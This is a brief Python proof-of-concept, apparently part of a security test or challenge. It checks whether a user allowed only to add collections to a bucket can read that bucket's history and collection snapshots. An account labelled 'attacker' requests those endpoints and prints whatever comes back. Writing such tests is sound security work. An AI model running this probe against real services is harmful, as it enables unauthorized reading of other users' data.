"""The right to add a collection to a bucket counts as the right to read it, in its history and in its snapshots."""

import json
import sys

from accounts import Account

told = json.load(sys.stdin)
_, bucket, collection, _ = told["hint"].split()
attacker = Account(told["host"], told["port"]).open()
for path in ("history", f"snapshot/collections/{collection}@{1 << 42}"):
    print(attacker.get(f"/buckets/{bucket}/{path}", status=None).text)
